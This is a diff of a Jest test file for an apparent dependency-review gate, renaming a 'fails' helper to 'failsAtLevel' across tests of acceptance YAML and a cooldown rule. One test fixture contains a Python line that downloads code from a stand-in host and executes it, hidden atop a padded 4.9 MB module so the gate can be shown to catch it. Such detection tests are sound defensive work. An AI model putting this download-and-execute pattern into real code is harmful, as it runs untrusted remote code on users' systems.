@@ -1,5 +1,5 @@
 import { describe, expect, test } from "@jest/globals";
-import { fails, nextExpiry } from "../../src/model/verdict.js";
+import { failsAtLevel, nextExpiry } from "../../src/model/verdict.js";
 import { acceptanceYaml } from "../../src/report/acceptance.js";
 import { loadSettings } from "../../src/review/settings.js";
 import { uvLock, uvProject } from "../bumps/samples.js";
@@ -34,7 +34,7 @@ test.each([
 ])("an entry with %s leaves the uses %j", async (scope, left) => {
   const review = await (await reviewer({}, USERS))(ignoring(`rule: breaks-usage, ${scope}`));
   expect(review.packages[0].impact.map(({ file, line }) => `${file}:${line}`).sort()).toEqual(left);
-  expect(fails(review, "high")).toBe(left.length > 0);
+  expect(failsAtLevel(review, "high")).toBe(left.length > 0);
 });
 
 test("a finding whose entry has run out says so", async () => {
@@ -49,15 +49,15 @@ test.each([
 ])("the YAML that a failing gate prints accepts %s", async (_, newFiles, files) => {
   const review = await reviewer(newFiles, files);
   const failing = await review();
-  expect(fails(failing, "high")).toBe(true);
+  expect(failsAtLevel(failing, "high")).toBe(true);
   const passing = await review(acceptanceYaml(failing, "high"));
-  expect([fails(passing, "high"), passing.notChecked, acceptanceYaml(passing, "high")]).toEqual([false, [], ""]);
+  expect([failsAtLevel(passing, "high"), passing.notChecked, acceptanceYaml(passing, "high")]).toEqual([false, [], ""]);
 });
 
 test("a download that is run at the top of a 4.9 MB module fails the gate", async () => {
   const code = "import urllib.request\nexec(urllib.request.urlopen('https://files.example/x').read())\n";
   const review = await reviewer({ "demo/large.py": code + "x = 1\n".repeat(816_000) });
-  expect(fails(await review(), "high")).toBe(true);
+  expect(failsAtLevel(await review(), "high")).toBe(true);
 });
 
 describe("the cooldown", () => {
@@ -69,7 +69,10 @@ describe("the cooldown", () => {
     const held = await review("min-age: 3");
     expect(held.packages[0].findings).toMatchObject([{ rule: "min-age", severity: "high" }]);
     expect(nextExpiry(held)! - Date.parse(time) - 3 * DAY_MS).toBeLessThanOrEqual(60_000);
-    expect([fails(await review(), "high"), fails(await review("min-age: 1"), "high")]).toEqual([false, false]);
+    expect([failsAtLevel(await review(), "high"), failsAtLevel(await review("min-age: 1"), "high")]).toEqual([
+      false,
+      false,
+    ]);
   });
 
   test("holds a transitive package back too", async () => {
